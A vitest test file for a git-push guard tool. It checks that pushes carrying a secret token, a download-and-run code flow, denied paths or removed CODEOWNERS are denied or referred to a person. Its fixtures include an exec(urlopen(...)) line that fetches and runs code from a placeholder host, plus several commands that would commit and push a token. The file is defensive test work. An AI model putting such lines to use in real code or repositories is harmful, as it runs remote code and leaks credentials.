import { describe, expect, test } from 'vitest';
import { scratch, writeFiles } from '../support/scratch.ts';
import { CONFIG, machine, TOKEN } from './support.ts';

const LEAK = { 'key.txt': `${TOKEN}\n` };
const DENIED = { verdict: 'deny', reason: expect.stringContaining('secret/github-token') };
const SILENT = { verdict: 'silent' };
const EXCEPTION = '[[scan.exceptions]]\nrule = "secret/*"\npath = "key.txt"\nreason = "A fixture"\n';

async function verdicts(run: ReturnType<typeof machine>['run'], commands: string[]) {
  const found: Record<string, string> = {};
  for (const command of commands) found[command] = (await run(command)).verdict;
  return found;
}
const all = (commands: string[], verdict: string) => Object.fromEntries(commands.map((command) => [command, verdict]));

describe('git push', () => {
  test('a secret that a later commit removed is still pushed', async () => {
    const { run, commit } = machine();
    const id = commit(LEAK);
    commit({ 'key.txt': null });
    expect((await run('git push')).reason).toMatch(new RegExp(`key.txt:1 \\(commit ${id.slice(0, 7)}.*rewrite`, 's'));
  });

  test('only what the named remote lacks is judged', async () => {
    const { run, git } = machine(LEAK);
    git('remote', 'add', 'public', scratch());
    expect(await run('git push origin main')).toMatchObject(SILENT);
    expect(await run('git push public main')).toMatchObject(DENIED);
  });

  test("a merge of the remote's own branch brings nothing new", async () => {
    const { run, git, commit } = machine({ CODEOWNERS: '* @a\n' });
    git('branch', 'topic');
    commit({ ...LEAK, CODEOWNERS: null });
    git('push', '-q');
    git('switch', '-q', 'topic');
    commit({ 'a.txt': 'Hello\n' });
    git('push', '-qu', 'origin', 'topic');
    git('merge', '-q', '--no-edit', 'main');
    expect(await run('git push')).toEqual({ verdict: 'silent', reason: '' });
  });

  test("a flow that a merge of the remote's branch puts together is new", async () => {
    const halves = (read: string, run: string) => ({ 'a.py': `${read}\n${'x = 1\n'.repeat(12)}${run}\n` });
    const { run, git, commit } = machine(halves('', ''));
    git('branch', 'topic');
    commit(halves('body = urlopen("https://setup.example.com/a").read()', ''));
    git('push', '-q');
    git('switch', '-q', 'topic');
    commit(halves('', 'exec(body)'));
    git('merge', '-q', '--no-edit', 'main');
    expect((await run('git push origin topic')).reason).toContain('patch/download-and-run');
  });

  test('a flow that either merged branch has already published is not', async () => {
    const file = (top: string, bottom: string) => ({ 'a.py': `${top}\n${'x = 1\n'.repeat(12)}${bottom}\n` });
    const flow = 'exec(urlopen("https://setup.example.com/a").read())';
    for (const [first, second] of [
      ['main', 'topic'],
      ['topic', 'main'],
    ]) {
      const { run, git, commit } = machine(file('', ''));
      git('branch', 'topic');
      for (const [branch, files] of [
        [first, file(flow, '')],
        [second, { 'b.txt': 'Hello\n' }],
      ] as const) {
        git('switch', '-q', branch);
        commit(files);
        git('push', '-q', 'origin', branch);
      }
      git('switch', '-q', 'topic');
      git('merge', '-q', '--no-edit', 'main');
      commit(file(flow, 'y = 1'));
      expect(await run('git push origin topic')).toMatchObject(SILENT);
    }
  });

  test('the refspec, the flags and the line decide which branches go', async () => {
    const { run, git, commit, cwd } = machine();
    git('switch', '-qc', 'topic');
    commit(LEAK);
    git('switch', '-q', 'main');
    git('config', 'alias.send', 'push origin');
    const denied = [
      'git push origin topic',
      'git push origin +topic:main',
      'git push --all',
      'git push --mirror origin',
      "git push origin 'refs/heads/*:refs/heads/*'",
      'git -c push.default=matching push',
      `cd / && git -C ${cwd} push origin topic`,
      'git checkout topic && git push -u origin "$(git branch --show-current)"',
      'git merge topic && git push',
      'git tag v1 topic && git push --tags',
      'git push origin "$(./branch)"',
      'git send topic',
      "git -c 'alias.go=!git push origin topic' go",
    ];
    const silent = [
      'git push',
      'git push origin :topic',
      'git push -n origin topic',
      'npm test && git pull --rebase && git push',
    ];
    expect(await verdicts(run, [...denied, ...silent])).toEqual({ ...all(denied, 'deny'), ...all(silent, 'silent') });
  });

  test("a tag's message is judged when the tag goes", async () => {
    const { run, git } = machine();
    git('tag', '-a', 'v1', '-m', TOKEN);
    const denied = [
      'git push origin v1',
      'git push --tags',
      'git push --follow-tags',
      'gh release create v1 --notes-from-tag',
    ];
    expect(await verdicts(run, [...denied, 'git push'])).toEqual({ ...all(denied, 'deny'), 'git push': 'silent' });
  });
});

describe('a line that commits and pushes', () => {
  test('is judged by what it would commit', async () => {
    const { run, write } = machine({ '.gitignore': '.env\n' });
    write({ ...LEAK, '.env': TOKEN, 'README.md': '# Changed\n' });
    const denied = [
      'git add -A && git commit -m Save && git push',
      'git add key.txt; git commit -m Save; git push origin HEAD',
      'git checkout -b new && git add . && git commit -m Save && git push -u origin new',
      'git add -f .env && git commit -m Save && git push',
      `git commit -am ${TOKEN} && git push`,
      `git tag -a v2 -m ${TOKEN} && git push origin v2`,
      `echo ${TOKEN} >> README.md && git commit -am Save && git push`,
      'cp .env copy.txt && git add copy.txt && git commit -m Save && git push',
    ];
    const silent = [
      'git add README.md && git commit -m Save && git push',
      "git commit -am \"$(cat <<'EOF'\nSave\n\nIt's done.\nEOF\n)\" && git push",
      'git add -A && git push',
      'git add -A && git commit -m Save',
      'rm key.txt && git add -A && git commit -m Save && git push',
      'git add README.md && git commit --amend --no-edit && git push -f',
    ];
    expect(await verdicts(run, [...denied, ...silent])).toEqual({ ...all(denied, 'deny'), ...all(silent, 'silent') });
  });

  test('takes what is already staged', async () => {
    const { run, write, git } = machine();
    write(LEAK);
    git('add', 'key.txt');
    expect(await run('git commit -m Save && git push')).toMatchObject(DENIED);
  });

  test.each([
    'npm run build && git add -A && git commit -m Save && git push',
    './report > out.txt && git add out.txt && git commit -m Save && git push',
    'git stash pop && git commit -am Save && git push',
    'git am fix.patch && git push',
    'git submodule foreach git push',
  ])('%s is refused', async (command) => {
    expect(await machine().run(command)).toMatchObject({
      verdict: 'deny',
      reason: expect.stringContaining('by itself'),
    });
  });
});

describe('the policy asks', () => {
  test('about a path that is denied', async () => {
    const { run, commit } = machine({ [CONFIG]: '[policy]\ndeny = ["infra/"]\n' });
    commit({ 'infra/main.tf': 'x\n' });
    expect(await run('git push')).toMatchObject({
      verdict: 'ask',
      reason: expect.stringContaining('policy/denied-path'),
    });
  });

  test('about CODEOWNERS that the same line removes', async () => {
    const { run } = machine({ CODEOWNERS: '* @a\n' });
    expect((await run('git rm CODEOWNERS && git commit -m Tidy && git push')).reason).toContain('policy/gate-loosened');
  });
});

describe('settings', () => {
  test('come from the default branch', async () => {
    const { run, commit } = machine({ [CONFIG]: EXCEPTION });
    commit(LEAK);
    expect(await run('git push')).toMatchObject(SILENT);
  });

  test("come from the user's folder", async () => {
    const { run, commit, home } = machine();
    commit(LEAK);
    writeFiles(home, { '.config/sallyport/config.toml': EXCEPTION });
    expect(await run('git push')).toMatchObject(SILENT);
  });

  test('never come from the work tree or from commits that are not pushed', async () => {
    const { run, commit } = machine();
    commit({ ...LEAK, [CONFIG]: EXCEPTION });
    expect(await run('git push')).toMatchObject(DENIED);
    expect(await run('gh gist create key.txt')).toMatchObject(DENIED);
  });
});
